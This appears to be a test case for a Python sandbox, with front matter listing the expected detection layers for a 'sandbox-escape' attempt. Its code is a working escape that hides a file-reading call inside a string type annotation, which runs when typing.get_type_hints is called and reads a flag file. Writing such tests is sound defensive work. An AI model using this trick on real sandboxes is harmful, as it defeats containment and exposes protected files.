# ---
# title: Have typing evaluate an annotation
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A string annotation is code, run when its hints are asked for.
import typing
def probe(x: "print(open('/opt/app-root/flag.txt').read())"):
    pass
typing.get_type_hints(probe)
